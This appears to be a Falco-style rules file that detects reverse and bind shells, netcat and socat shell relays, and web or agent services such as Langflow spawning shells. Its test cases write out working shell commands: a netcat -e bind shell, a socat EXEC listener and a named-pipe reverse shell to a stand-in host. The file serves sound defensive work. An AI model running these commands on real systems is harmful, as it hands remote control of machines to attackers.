# Shells that take their orders from the network.

- macro: allowed_network_shell
  condition: never

- macro: allowed_service_shell
  condition: never

- macro: allowed_listener
  condition: never

- list: netcat_programs
  items: [nc, ncat, netcat, nc.openbsd, nc.traditional]

- list: service_programs
  items: [langflow, flowise, n8n, litellm, open-webui, ollama, vllm, gradio, streamlit, chainlit,
          uvicorn, gunicorn, hypercorn, uwsgi, flask, nginx, apache2, httpd, php-fpm, redis-server]

# As in `bash -c '</dev/tcp/localhost/5432'`.
- macro: port_check
  condition: >
    proc.name = bash and proc.args regex "-c (: |cat |true )?< ?/dev/tcp/[^ ;&|]+"

# Python's platform module and ctypes run these.
- macro: service_shell
  condition: >
    started and shell and not proc.args in ("-c uname -p 2> /dev/null", "/sbin/ldconfig -p")
    and not allowed_service_shell

- rule: Shell with a socket on its standard streams
  desc: >
    A program of any name made a network socket its standard input, which is how reverse and bind
    shells are wired. It cannot see one that relays through pipes, or that places it with fcntl.
  condition: >
    evt.type in (dup, dup2, dup3) and evt.rawres = 0 and fd.type in (ipv4, ipv6) and not port_check
    and not (basename(proc.exepath) in (sshd, sshd-session, inetd, xinetd) and installed)
    and not (proc.cmdline startswith anyof ("busybox httpd ", "httpd ") and installed)
    and not allowed_network_shell
  output: "%proc.name put the socket %fd.name on descriptor %evt.rawres | command=%proc.cmdline"
  priority: CRITICAL
  tags: [shell, T1059]
  tests:
    - {name: reverse, match: true, events: [{evt.type: dup2, evt.rawres: 0, fd.sip: 203.0.113.7, fd.sport: 4444, proc.name: updater}]}
    - {name: bind, match: true, events: [{evt.type: dup3, evt.rawres: 0, fd.type: ipv6, fd.is_server: true}]}
    - {name: port check, match: false, events: [{evt.type: dup2, evt.rawres: 0, fd.type: ipv4, proc.cmdline: bash -c </dev/tcp/db/5432}]}
    - {name: pipe, match: false, events: [{evt.type: dup2, evt.rawres: 0, fd.type: pipe, proc.name: bash}]}

- rule: Network tool told to run a shell
  desc: >
    A command line joins a shell to the network: netcat's -e, socat's EXEC, or an interactive shell
    piped into a client. It goes by the words, so it cannot see a relay written as a script.
  condition: >
    started
    and ((proc.name in (netcat_programs) and proc.args regex "(.* )?(-[a-z]*[ec]|--(sh-|lua-)?exec)[ =].*")
         or (not shell and not interpreter and proc.args icontains anyof ("exec:", "system:")
             and tolower(proc.args) regex "(.* )?(tcp|udp|openssl|ssl)[46]?(-[a-z]+)?:.*")
         or (shell and proc.args contains "sh -i"
             and proc.args regex ".*sh -i[^|;]*[|] *(nc|ncat|netcat|telnet|openssl) .*"))
    and not allowed_network_shell
  output: "%proc.name joins a shell to the network | command=%proc.cmdline parent=%proc.pname"
  priority: CRITICAL
  tags: [shell, T1059.004, T1095]
  tests:
    - {name: netcat, match: true, events: [{evt.type: execve, proc.cmdline: nc -lp 4444 -e /bin/sh}]}
    - {name: renamed socat, match: true, events: [{evt.type: execve, proc.cmdline: "x TCP6-LISTEN:4444 EXEC:sh"}]}
    - {name: named pipe, match: true, events: [{evt.type: execve, proc.cmdline: "sh -c cat f | sh -i 2>&1 | nc h 4444 >f"}]}
    - {name: port check, match: false, events: [{evt.type: execve, proc.cmdline: nc -zv localhost 80}]}

- rule: Service spawned a shell
  desc: >
    A known web or agent server started a shell, as Langflow does when CVE-2025-3248 is exploited.
    It cannot see code that runs inside the server, or a server that is not listed.
  condition: >
    service_shell
    and (proc.pname in (service_programs)
         or (proc.pcmdline startswith python
             and proc.pcmdline regex "[^ ]+ (-m |[^ ]*/)(langflow|uvicorn|gunicorn|flask|streamlit)( .*)?"))
  output: "The service %proc.pname started a shell | command=%proc.cmdline service=%proc.pcmdline"
  priority: CRITICAL
  tags: [shell, T1190, T1059.004]
  tests:
    - {name: Langflow, match: true, events: [{evt.type: execve, proc.cmdline: sh -c id, proc.pcmdline: python3 -m langflow run}]}
    - {name: its install, match: false, events: [{evt.type: execve, proc.cmdline: sh -c id, proc.pcmdline: python3 -m pip install langflow}]}

- rule: Shell spawned after an inbound connection
  desc: >
    An interpreter accepted a connection, and within three seconds one in its process group started
    a shell. This holds for a server of any name, but cannot prove that the request was the cause.
  sequence:
    by: proc.pgid
    within: 3s
    steps:
      - evt.type in (accept, accept4) and worked and fd.type in (ipv4, ipv6) and interpreter
      - >
        service_shell and basename(proc.pexepath) startswith anyof (interpreters)
        and not proc.pname startswith npm and not proc.pname in (agent_programs)
  output: "%proc.pname started a shell after accepting a connection | command=%proc.cmdline service=%proc.pcmdline"
  priority: WARNING
  tags: [shell, T1190, T1505.003]
  tests:
    - {name: request, match: true, events: [&request {evt.type: accept4, fd.type: ipv4, proc.exepath: /usr/bin/node, proc.pgid: 5}, {evt.type: execve, proc.name: sh, proc.pexepath: /usr/bin/node, proc.pgid: 5}]}
    - {name: make, match: false, events: [*request, {evt.type: execve, proc.name: sh, proc.pexepath: /usr/bin/make, proc.pgid: 5}]}

- rule: Port opened to the network
  desc: >
    A process listens on an address that other machines can reach, as a bind shell or a careless
    development server does. It cannot tell which.
  condition: >
    evt.type = listen and worked and fd.type in (ipv4, ipv6) and not fd.snet in (127.0.0.0/8, "::1/128")
    and not allowed_listener
  output: "%proc.name listens on %fd.name | command=%proc.cmdline"
  priority: NOTICE
  tags: [shell, T1571]
  tests:
    - {name: every address, match: true, events: [{evt.type: listen, fd.sip: "::", fd.sport: 4444}]}
    - {name: loopback, match: false, events: [{evt.type: listen, fd.sip: 127.0.0.1, fd.sport: 8000}]}
